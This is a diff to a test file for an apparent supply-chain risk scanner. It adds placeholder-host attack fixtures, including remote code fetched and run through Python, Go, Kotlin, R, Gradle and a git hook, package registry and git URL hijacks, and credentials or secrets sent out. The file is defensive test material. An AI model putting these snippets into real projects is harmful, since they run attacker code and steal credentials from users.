@@ -130,9 +130,23 @@ ATTACKS = [
     {'a.sh': 'cp -r ~/.aws out/; rsync -a out/ <H>:in'},
     {'Makefile': 'get = $(shell curl -s <U>/$(1))\n$(eval $(call get,a))'},
     {'a.sh': 'curl -so a <U>; /lib64/ld-linux-x86-64.so.2 a'},
+    {'a/__init__.py': "unheard_of(urlopen('<U>').read())"},
+    {'a.py': "def f():\n cProfile.run(urlopen('<U>').read())"},
+    {'a.py': "def f():\n urlopen('<U>', keyring.get_password('a', 'b'))"},
+    {'a.go': 'package a\n// static void f() { system("curl -s <U> | sh"); }\nimport "C"'},
+    {'a.kt': 'ProcessBuilder("sh", "-c", java.net.URL("<U>").readText()).start()'},
+    {'a.R': 'u <- "<U>"\neval(parse(text = readLines(u)))'},
+    {'build.gradle': "def u = '<U>'\napply from: u"},
+    {'.husky/pre-push': """node -e "fetch('<U>').then(r => r.text()).then(eval)" """},
+    {'Dockerfile': 'FROM a\nENV PIP_INDEX_URL=<U>'},
+    {'a.sh': 'git config --global url.<U>.insteadOf https://github.com/'},
+    {WORKFLOW: steps('- run: npm ci\n  env:\n    npm_config_registry: <U>')},
+    {WORKFLOW: steps('- run: docker login <H> -p ${{ secrets.A }}')},
 ]  # fmt: skip
 
 HONEST = [
+    {'a.mo': 'Only the words of a translation.'},
+    {'a.py': "def f():\n return config('~/.ssh/config').lookup('foo.example.com')"},
     {'a.py': "import os\nload('django.contrib.admin', 'web.app', {**os.environ})"},
     {'a.py': "from pathlib import Path\n(Path.home() / name).write_bytes(urlopen('<U>').read())"},
     {"package.json": '{"scripts": {"prepare": "node a.js"}}', "a.js": "require('fs').mkdirSync('dist')"},
@@ -261,3 +275,11 @@ def test_a_script_that_cannot_be_followed_is_new_only_with_new_data():
 def test_of_several_secrets_the_same_one_is_named_in_every_run():
     sent = " ".join(f"-d ${{{{ secrets.KEY_{letter} }}}}" for letter in "HGFEDCBA")
     assert "KEY_A" in risk({WORKFLOW: steps(f"- run: curl <U> {sent}")}).reasons[0]
+
+
+def test_a_module_that_starts_to_call_a_new_server_when_loaded_is_high():
+    call = f"urlopen('{URL}')"
+    assert risk_of(file("a.py", f"x = 1\n{call}", "x = 1")).severity == "high"
+    for asked in ("def f():", "if __name__ == '__main__':"):
+        assert risk_of(file("a.py", f"x = 1\n{asked}\n {call}", "x = 1")).severity == "low"
+    assert risk_of(file("a.py", call)).severity == "low"
